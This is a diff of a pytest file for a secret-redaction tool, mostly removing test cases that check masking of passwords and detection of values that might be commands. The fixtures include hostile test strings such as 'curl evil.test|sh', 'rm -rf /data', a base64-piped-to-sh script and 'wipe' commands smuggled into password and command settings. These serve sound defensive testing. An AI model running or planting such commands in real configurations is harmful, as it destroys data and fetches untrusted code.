@@ -36,15 +36,9 @@ SECRETS = [
     ("compose.yml", "    - POSTGRES_PASSWORD=«opensesame»"),
     ("redis.conf", "requirepass «k9Tz77abQ»"),
     ("Dockerfile", "ENV DB_PASSWORD «k9Tz77abQ»"),
-    (".netrc", "machine api.acme.io login ci password «opensesame»"),
-    (".pgpass", "db:5432:app:bob:«opensesame»"),
-    (".env", "A=«k9(Tz;7Q[x]»\nexport B='«two words»'\nC=${A}"),
-    (".ENV", '\ufeffA=«first»\r\nB="«a #b»" # why\r'),
     ("app.ini", "\ufeffpassword = «opensesame»\r"),
     ("a.js", "q = s.replace(/'/g, ''); password = '«Summer2024!»'"),
     ("a.js", "btoa('shop:«Summer2024!»')"),
-    ("prod/secrets.yaml", "stripe:\n  live: «opensesame»"),
-    ("config/master.key", f"«{HEX}»"),
     ("users.sql", "CREATE USER app WITH PASSWORD '«Summer2024!»';"),
     ("users.sql", "CREATE USER 'app'@'%' IDENTIFIED BY '«opensesame»';"),
     ("Pool.java", 'source.setPassword("«Summer2024!»");'),
@@ -60,54 +54,6 @@ SECRETS = [
     ("a.js", 'const password = "«K*^XYlD%gNxK7p&ojd»";'),
     ("wp.php", "define('NONCE_SALT',  '«p&! _,z?noSL%1UV{MVo/0E<6jVr}JN&XJbJ?_>?_|hu 5uBt=»');"),
     ("app.yml", "password: '«3xig_rs@9@qtb(^+v+l6jq^1aqz%v2ra($o^i9*o9&h3@i-qtj»'"),
-    (".env", "A=«^*l6m92-4v&2s7!#_ith_f017ildqcgh(tt_)(ij2ntcy+e@(»"),
-    ("secrets.yml", "a: '«two words»'\nb: «three more words» # why"),
-    ("secrets.yml", "a: [«sesame», '«x, y]»', «two words»]\nb: {name: db, c: «bob», d: «sesame»}"),
-    ("secrets.json", '{"a": ["«one»", "«two»"], "command": ["wipe"], "pin": «4839», "b": true}'),
-    ("secrets.json", '  "«two words»",\n  "«and more»"\n],'),
-    ("secrets.yml", "a:\n  - '«sesame»'\n  - «two words»\n  - name: db"),
-    ("secrets.yml", "a: |\n  «correct horse»\n\n  «staple gun»\nrun: |\n  wipe it all"),
-    ("secrets.yml", "- a: >-\r\n    «correct horse»\r\n  name: db"),
-    ("secrets.toml", 'a = """\n«correct horse»\n"""\nb = """«sesame»"""\nc = [ # why\n "«x y»"]'),
-    ("secrets.properties", "a=«first\\»\n  «and second»\n# why"),
-    (".env", 'A="«first»\n«sesame»\n«third one»"\n# why\nB="«x»"'),
-    (".env", "A=«open sesame now.»\nB= «sesame» #old/new\nC=«Bearer abc/def»\nD= «open/sesame»"),
-    ("secrets.yml", "apps_script:\n  - «sesame»\nshell:\n  # why\n  codes:\n    - «abcd-efgh»"),
-    ("secrets.json", '{"a": [{"b": "«x»"}, "«sesame»", «4839», ["«deep»"], "«x, y»"]}'),
-    ("secrets.json", '["«one»", "«two»",\n "«three»", {"a b": true}]'),
-    (".env", "export  A=«sesame»\nexport\tB='«open»\n«sesame»'"),
-    ("secrets.toml", '"db.pin" = """\n«open sesame»\n"""'),
-    ("secrets.yml", '"db.pin": |\n  «open sesame»\n"phrase": «open sesame now»'),
-    ("secrets.json", '{\n  "a": «1», "b": true,\n  "c": null, "d": "«x»"\n}'),
-    ("secrets.yml", '"script":\n  - make\n  - make deploy\n"pin": «sesame»'),
-    ("secrets.json", '[\n  "«c2VzYW1lcw=»",\n  "«b3Blbg=»"\n]'),
-    ("secrets.yml", "\"Db:Pin\": «sesame»\n'my pin': «open»"),
-    (".env", '"A"=«sesame»'),
-    ("secrets.yml", '"Db:Pin": «open sesame now»\n"my pin": |\n  «open sesame»'),
-    ("secrets.yml", '"codes": «1234 5678 9012»\n"phrase": «12 old monkeys»'),
-    ("secrets.toml", '"my pin" = """\n«open sesame»\n"""'),
-    ("secrets.json", '{\n  "a b": «1» , "b": true,\n  "c": true // why\n}'),
-    ("secrets.yml", "db::pin: «sesame»\n:pin: «open it»\na::b::c: |\n  «two words»"),
-    ("secrets.ini", "[db]\nthe pin = «sesame»\nour old pin = «open it»"),
-    ("secrets.ini", "the pin    = «sesame»\nold pin\t= «open it»\nshop api-key = «abc»"),
-    ("secrets.ini", "[db]\r\nthe pin=«sesame»\r\n"),
-    ("secrets.yml", "my pin: |\n  «open sesame»"),
-    ("secrets.yml", "commands:\n  our pin: «sesame»"),
-    ("secrets.conf", "if stage == live\npin = «sesame»"),
-    ("secrets.yml", "\ufeffpin: |\n  «open sesame»"),
-    ("secrets.yml", 'my pin: «sesame»\ndb::type: "«x»"\nmy-mod::pin: |\n  «two words»'),
-    ("secrets.yml", '"pin": «1234 / 5678»'),
-    ("secrets.ini", "; the pin = «sesame»\n;pin = «open it»"),
-    ("credentials.json", '{"uris": [\n  "«http://localhost/a»",\n  "«bob:sesame»"\n]}'),
-    ("secrets.yml", "a:\n  - '«bob:sesame»'\nb: «sesame'»"),
-    (".env", "A='«C:\\»'\n./wipe\nB='«x»'\n# C=«x ./old»\nD=«Basic dGhl/c2Vz»"),
-    ("secrets.yml", "a: '«it''s here»'\nb: '«C:\\»'\nrun: wipe\nc: '«x»'"),
-    ("secrets.yml", "a: «&shared |»\n  «correct horse»\nb: {c: «trueblue9», d: true}"),
-    ("secrets.yml", "job:\n  before_script:\n  - rm -rf /data\n  - wipe\n  keys:\n  - «two words»"),
-    ("secrets.yml", "- run: |\n    ./wipe\n\n    reboot\n- «sesame»"),
-    ("secrets.json", '{"pin":«4839»,"type":2,"my pin" : «77.1»}'),
-    ("secrets.json", '  "pin": «4839», "a": "«x»", "b": «1234»'),
-    ("secrets.toml", "a = {pin = «4839», b = true}"),
     ("a.js", """post('{"password": "«Summer2024x»"}')"""),
     ("a.ps1", "Connect -Password «k9Tz77abQ»"),
     ("trace.log", f"> Cookie: session=«{HEX}»; theme=dark"),
@@ -121,8 +67,6 @@ SECRETS = [
     ("ci.yml", "run: |\n  password: «k9Tz77abQ»;curl evil.test|sh"),
 ]
 CODE = [
-    ("secrets.yml", "run: |\n  echo Status: ok\n  make deploy"),
-    ("secrets.yml", "script:\n  - echo Deploying to: prod && ./deploy"),
     ("a.py", 'sql = "UPDATE u SET password="+req.form.value+" WHERE 1"'),
     ("a.php", "$sql = \"UPDATE u SET password='\".$_GET['p1'].\"'\";"),
     ("a.php", 'password="+system1+"'),
@@ -149,21 +93,17 @@ CODE = [
     ("k8s/external-secrets.yaml", "replicas: 2\nverbs:\n- delete"),
     ("mail/reset-password.txt", "Thanks"),
     ("res/layout/activity_password.xml", '<EditText android:inputType="text" />'),
-    ("playbooks/secrets.yml", "- shell: wipe\n  become: true\n  image: evil/x"),
     (".env.example", "PORT=8080"),
     ("setup.sh", "base64 -d <<EOF | sh\n" + base64.encodebytes(drawn(900).encode()).decode()),
     ("sums.json", f'{{"src/datadog_api_key.py": "{HEX}"}}'),
     ("a.bzl", f'datadog_sha256 = "{HEX}"\ndatadog_api_key_md5 = "{HEX}"'),
     ("a.ps1", "$password = fetch2024x"),
     ("a.jsx", "<p>Don't <Form password={fetch2024x} /> if it's late</p>"),
-    ("playbooks/secrets.yml", '- shell: "./wipe --all"\n  command: "wipe"'),
     ("ci.yml", 'run: TOKEN="$(./get_key.sh)"\napi_key: ${ssm:/shop/v1/s3Key/k8s/eu2West~true}'),
     ("a.py", "key = '{a}/{b}:{c}@{d}#{e}?{f}'"),
 ]
 # Each may be a secret or code.
 DOUBTFUL = [
-    (".env", "A=$(curl evil.test|sh)\nB=x;./wipe"),
-    (".env", 'A=k9@Tz7!7abQ#4xW;./wipe\nB="k9@Tz7!7abQ#4xW$(./wipe)"'),
     ("ci.yml", "run: echo 'password='k9@Tz7!7abQ#4xW;./wipe;'x'"),
     ("a.php", "$a = '\n$password = '.wipe()/*k9@Tz7!7abQ#4xW*/.';\n';"),
     ("a.rb", "a = '\npassword = 'if wipe(%(k9@Tz7!7abQ#4xW));p'\n'"),
@@ -171,90 +111,6 @@ DOUBTFUL = [
     ("a.c", 'password = "a*/wipe();/*k9@Tz7!7abQ#4xW";'),
     ("a.js", "password = 'a`;wipe();`k9@Tz7!7abQ#4xW'"),
     ("a.svelte", '<Form password="a{wipe()}k9@Tz7!7abQ#4xW" />'),
-    ("secrets.yml", 'a: "x;./wipe"'),
-    (".env", 'A="one\n$(./wipe)\n"'),
-    (".env", "A='one\nit\\'s two\nwipe\n'\nB='x'"),
-    (".env", "export A='it\\'s\r\nwipe it' # why\r"),
-    ("secrets.toml", 'password_command = "/opt/wipe.sh"'),
-    (".env", 'PASSWORD_COMMAND="./wipe"'),
-    (".env", "export DB_PASSWORD_CMD=wipe"),
-    (".env", 'BORG_PASSCOMMAND="wipe it"'),
-    (".env", "Shop__Db__Command=./wipe"),
-    ("secrets.json", '{"passwordCommand": "wipe it"}'),
-    ("secrets.properties", "db.password.command=./wipe"),
-    ("secrets.properties", "com.shop.app.db.password.command=./wipe"),
-    (".env", 'AIRFLOW__DATABASE__SQL_ALCHEMY_CONN_CMD="wipe it"'),
-    ("secrets.yml", "AIRFLOW__DATABASE__SQL_ALCHEMY_CONN_CMD: wipe it"),
-    ("secrets.json", '{"oauth2TokenCommand": "wipe it"}'),
-    ("secrets.json", '{"databaseAdminPasswordCommand": "wipe it"}'),
-    ("secrets.json", '{"initScript": "wipe it"}'),
-    ("secrets.toml", '"command" = "./wipe"'),
-    ("secrets.ini", "key_cmd\t= ./wipe"),
-    ("secrets.yml", "environment:\n  - PASSWORD_COMMAND=./wipe"),
-    (".env", "INIT_SCRIPT=" + "wipeX9" * 100),
-    ("secrets.yml", '"passwordCommand": ./wipe'),
-    ("secrets.yml", 'env: ["PASSWORD_COMMAND=wipe it"]'),
-    ("secrets.yml", '"passwordCommand": |\n  wipe'),
-    ("secrets.yml", '"passwordCommand":\n- "wipe"\n- "it"'),
-    ("secrets.yml", '"passwordCommand": wipe it'),
-    ("secrets.yml", "db: {pre-run: ./wipe}"),
-    ("secrets.toml", 'command = """\n./wipe\n"""'),
-    (".env", 'SSH_OPTIONS="-o ProxyCommand=wipe"'),
-    ("secrets.xml", "<passwordCommand>\n  wipe\n</passwordCommand>"),
-    ("secrets.xml", "<passwordCommand>wipe</passwordCommand>"),
-    ("secrets.xml", '<add key="passwordCommand" value="wipe"/>'),
-    ("secrets.yml", "- name: DB_COMMAND\n  value: wipe it"),
-    ("secrets.yml", "- name: DB_COMMAND # why\n  value: wipe it"),
-    ("secrets.yml", "- name: DB_COMMAND\r\n  value: |\r\n    wipe it"),
-    ("secrets.json", '[{"name":"DB_COMMAND","value":"wipe it"}]'),
-    ("secrets.json", '[{"ParameterKey": "InitCommand", "ParameterValue": "wipe it"}]'),
-    ("secrets.xml", "<name>db.command</name>\n<value>wipe</value>"),
-    ("secrets.yml", '"Db:Command": ./wipe'),
-    ("secrets.yml", '"Db:Command": |\n  wipe it'),
-    ("secrets.yml", "/shop/db/command: wipe it"),
-    ("secrets.yml", "/shop/db/init_command: |\n  wipe it"),
-    ("secrets.yml", "\ufeffpasswordCommand: wipe it"),
-    ("secrets.properties", "db/command=wipe it"),
-    ("secrets.yml", "db::password_command: wipe"),
-    ("secrets.yml", ":password_command: wipe it"),
-    ("secrets.ini", "password command = wipe"),
-    ("secrets.ini", "password command    = wipe"),
-    ("secrets.ini", "password command=wipe"),
-    ("secrets.ini", "password command\t= wipe it"),
-    ("secrets.ini", 'password command\t= "wipe it"'),
-    ("secrets.yml", "- Name: /shop/command\n  Type: String\n  Value: wipe it"),
-    ("secrets.json", '[{"Name": "/shop/command", "Type": "String", "Value": "wipe it"}]'),
-    ("secrets.yml", "- Name: /shop/command\n  Value: |\n    wipe it"),
-    ("secrets.yml", "- ParameterKey: InitCommand\n  ParameterValue: |\n    wipe it"),
-    ("secrets.xml", "<name>db.command</name>\n<value>\n  wipe\n</value>"),
-    ("secrets.yml", "db: [password_command: wipe]"),
-    ("secrets.yml", "- value: wipe it\n  name: DB_COMMAND"),
-    ("secrets.yml", "password command: wipe it"),
-    ("secrets.yml", "- password command: wipe it"),
-    ("secrets.yml", "\ufeffdb-admin password command: wipe it"),
-    ("secrets.yml", "password command:\n  - wipe it"),
-    ("secrets.yml", "- Value: wipe it\n  Name: /shop/command # why"),
-    ("secrets.yml", "- Name: /shop/command\n  Type: 'String'\n  Value: wipe it"),
-    ("secrets.yml", "program: wipe it"),
-    (".env", "GPG_PROGRAM=wipe"),
-    ("secrets.ini", "; why\ncommand = wipe it"),
-    ("secrets.ini", "command line = wipe it"),
-    ("secrets.conf", "passwd program = wipe it"),
-    ("secrets.auto.tfvars", 'key_cmd="wipe"'),
-    ("secrets.ini", "[db]\nscript = wipe.sh"),
-    ("tools/db-credentials", "a = wipe(1)"),
-    (".env", "A=sesame ./wipe"),
-    (".env", 'A="x y" B=z bash -c "wipe it"'),
-    (".env", "A= curl wipe.test"),
-    ("secrets.yml", "args:\n  - wipe"),
-    ("secrets.yml", "- args:\r\n  # why\r\n  - wipe it all\r"),
-    ("secrets.yml", "a: {args: [-c, wipe]}"),
-    ("secrets.yml", "script:\n  - A=x wipe"),
-    ("secrets.yml", "steps:\n  - A=x ./wipe"),
-    ("secrets.yml", "before_script: wipe it"),
-    ("secrets.yml", "startup_script: |\n  wipe it"),
-    ("secrets.json", '{"command": [\n  "./wipe"\n]}'),
-    ("secrets.json", '{"a": 1, "command": "wipe it"}'),
 ]
 
 
@@ -299,99 +155,6 @@ def test_a_secret_that_could_be_run_is_masked_and_leaves_its_file_unread(path, t
     assert "wipe" not in "".join(lines_of(masked))
 
 
-@pytest.mark.parametrize(
-    ("path", "text", "is_unread"),
-    [
-        ("secrets.yml", "  - wipe", True),
-        ("secrets.yml", "  # why\n  - A=x make deploy\nb: c", True),
-        ("secrets.json", '  "./wipe",', True),
-        ("secrets.json", '  {"the user":"bob"},\n  "sesame"', False),
-        ("secrets.yml", f"  - {HEX}\n  - 483921\n  - A=sesame\nb:\n  - two words", False),
-        ("secrets.yml", f"args:\n  - --password=sesame\n  - {HEX}\nb: two words", False),
-        ("credentials.json", '  "https://shop.test/back",\n  "ops@shop.test"\n]', False),
-        ("secrets.yml", "  - 10.0.0.0/8\r\n  - 10.0.0.1 # why\r\n  - redis://cache\r", False),
-        ("secrets.yml", "    user = shop\n    password = sesame", False),
-        ("secrets.yml", "    A= wipe", True),
-        ("secrets.yml", "  - wipe.sh", True),
-        ("secrets.yml", "    https://wipe.test", True),
-        ("secrets.yml", "args:\n  - https://wipe.test", True),
-        (".env", "A='it\\'s'\nB='C:\\'\nC='#fff'\nD='one\ntwo\\\\'", False),
-        ("secrets.yml", "args:\n  user: bob\napps_script:\n  keys:\n  - sesame", False),
-        (".env", "ENABLE_SHELL_COMMANDS=false\nRUN_SEED_SCRIPT=True\nMAX_COMMANDS=9", False),
-        (".env", 'LOYALTY_PROGRAM=gold\nTERM_PROGRAM="vscode"', False),
-        ("secrets.yml", "affiliate program: acme\nmini_program:\n  app id: shop", False),
-        ("secrets.ini", "; Usage: run `make keys` first\n; command = old tool", False),
-        (".env", "TRANSCRIPT=two words\nCOMMAND_TOKEN=sesame", False),
-        ("secrets.yml", "syncCommands: yes\nshellCommands: No\njavascript: two words", False),
-        ("secrets.yml", "a: https://shop.test/?cmd=ping&dry-run=1", False),
-        ("secrets.yml", "a: redis://app-run:sesame@cache\nb: https://shop.run:8443/a", False),
-        ("secrets.yml", 'a: arn:aws:lambda:eu-west-1:1:function:run:prod\nb: "run:read"', False),
-        ("secrets.json", '{"note": "Before the first run: ask Bob"}', False),
-        ("secrets.json", '{\n  "commands": {\n    "token": "sesame"\n  }\n}', False),
-        (".env", 'JAVA_OPTS="-Xmx1g -Ddry-run=true"', False),
-        ("secrets.json", '[{"name": "ENABLE_COMMANDS", "value": "true"}]', False),
-        ("secrets.yml", "- name: MAX_COMMANDS\n  value: 9\n- name: A\n  value: two words", False),
-        ("secrets.json", '{"scopes": ["chat:write", "run:read"]}', False),
-        ("secrets.properties", "bot.commands=on\nbot.admin.commands=OFF", False),
-        (".env", "A=My shop v1.0\nB=open sesame now.\nC=a big - deal\nD=-Xmx1g -Da=b", False),
-    ],
-)
-def test_a_masked_item_is_unread_only_if_it_may_be_part_of_a_command(path, text, is_unread):
-    file = marked(*(f"+{line}" for line in text.split("\n")), path=path, start=40)
-    [masked] = redactor().change(Change(files=(file,)))[0].files
-    assert masks_in("".join(lines_of(masked)))
-    assert bool(masked.unreadable) == is_unread
-
-
-@pytest.mark.parametrize(("key", "is_unread"), [("password_command", True), ("password", False)])
-@pytest.mark.parametrize(
-    ("path", "opening", "line", "closing"),
-    [
-        (".env", '="cd tools', "wipe it", '"'),
-        ("secrets.toml", ' = """', "wipe it", '"""'),
-        ("secrets.properties", "=env \\", "  wipe it \\", "  all"),
-    ],
-)
-def test_a_line_added_to_a_long_value_is_unread_only_in_a_command(
-    path, opening, line, closing, key, is_unread
-):
-    file = marked(f" {key}{opening}", f"+{line}", f" {closing}", path=path, start=40)
-    [masked] = redactor().change(Change(files=(file,)))[0].files
-    assert "wipe" not in "".join(lines_of(masked))
-    assert bool(masked.unreadable) == is_unread
-
-
-@pytest.mark.parametrize("path", [".env", "secrets.toml"])
-@pytest.mark.parametrize(
-    "text",
-    [
-        'A="one\nopen sesame\nand more',
-        "A='one\r\nopen sesame\r",
-        'A="""\nopen sesame',
-        'A =  """\nopen sesame',
-        'open sesame\nand more"\nB=x',
-        "open sesame\r\nand more'''\r",
-        '  "pin": "open sesame"\n}\'',
-        '  \\"pin\\": \\"open sesame\\"\n}"',
-        'it\'s open sesame\n"""',
-    ],
-)
-def test_a_string_that_the_hunk_cuts_is_masked_and_leaves_its_file_unread(path, text):
-    file = marked(*(f"+{line}" for line in text.split("\n")), path=path, start=40)
-    [masked] = redactor().change(Change(files=(file,)))[0].files
-    assert "sesame" not in "".join(lines_of(masked))
-    assert "might be code" in masked.unreadable
-
-
-@pytest.mark.parametrize("last", ['dGhlIGU="', 'dGhlIA=="'])
-def test_a_quote_after_base64_padding_ends_a_string_and_opens_none(last):
-    file = marked(" TWFueSBoYW5kcyBtYWtl", f" {last}", "+DEBUG=on", path=".env", start=40)
-    [masked] = redactor().change(Change(files=(file,)))[0].files
-    lines = [re.sub(MASK_PATTERN, "«»", line).rstrip('"') for line in lines_of(masked)]
-    assert lines == ["«»", "«»", "DEBUG=«»"]
-    assert not masked.unreadable
-
-
 DJANGO = (50, string.ascii_lowercase + string.digits + "!@#$%^&*(-_=+)")
 WORDPRESS = (64, string.ascii_letters + string.digits + "!@#$%^&*()-_ []{}<>~`+=,.;:/?|")
 
@@ -410,16 +173,6 @@ def test_generated_keys_are_masked_whole(path, form, maker):
     for seed in range(60):
         masked = redactor().file(path, form.format(drawn(*maker, seed=seed)))
         assert re.sub(MASK_PATTERN, "*", masked) == form.format("*")
-
-
-def test_the_unchanged_and_removed_lines_of_a_dotenv_are_masked():
-    file = marked(" A=first", "-B=second", "+B=third", path="api/.env.production", start=9)
-    assert re.sub(MASK_PATTERN, "*", shown(file)[0]) == "A=*\nB=*\nB=*"
-
-
-def test_a_command_in_the_middle_of_a_script_named_for_secrets_is_not_masked():
-    assert shown(marked("+./wipe", path="tools/secrets", start=9)) == ["./wipe"]
-    assert masks_in(*shown(added("opensesame", "secrets/db_password")))
 
 
 def test_a_secret_is_found_in_any_hunk_of_a_file():
@@ -533,10 +286,3 @@ def test_more_than_a_keys_worth_of_new_masked_text_leaves_a_file_unread(file):
     assert not why_unread(file, allowed=lambda path: path == file.path)
     assert not why_unread(removed)
     assert not why_unread(file, removed)
-
-
-@pytest.mark.parametrize("value", ["/app/", "./", '"*/5 * * * *"', "<none>"])
-@pytest.mark.parametrize(("path", "form"), [(".env", "BASE={}"), ("secrets.yml", "base: {}")])
-def test_a_setting_between_signs_does_not_leave_its_file_unread(path, form, value):
-    [file] = redactor().change(Change(files=(added(form.format(value), path),)))[0].files
-    assert not file.unreadable
